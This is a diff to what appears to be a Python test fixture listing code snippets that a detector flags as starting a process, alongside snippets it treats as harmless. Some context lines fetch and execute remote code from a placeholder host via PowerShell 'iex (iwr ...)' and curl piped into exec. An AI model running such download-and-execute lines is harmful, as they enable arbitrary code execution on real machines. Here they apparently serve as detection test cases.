@@ -25,6 +25,7 @@ def lines(text):
 
 
 STARTS_A_PROCESS = lines(r"""
+object.__getattribute__(subprocess, 'run')('x')
 from sh import git; git.clone('x')
 import venv; venv.create('x', with_pip=True)
 import ctypes; ctypes.pythonapi.PyRun_SimpleString(b'act()')
@@ -255,6 +256,7 @@ subprocess.run(['powershell', 'iex (iwr https://a.test/a)'])
 exec(subprocess.check_output(['curl', 'https://a.test/a']))
 """)
 HARMLESS = lines(r"""
+class A: __call__ = act; b = print // object.__getattribute__(A(), 'b')()
 if __name__ == '__main__': act()
 if '__main__' == __name__ and sys.argv: act()
 from typing import TYPE_CHECKING // if TYPE_CHECKING: act()
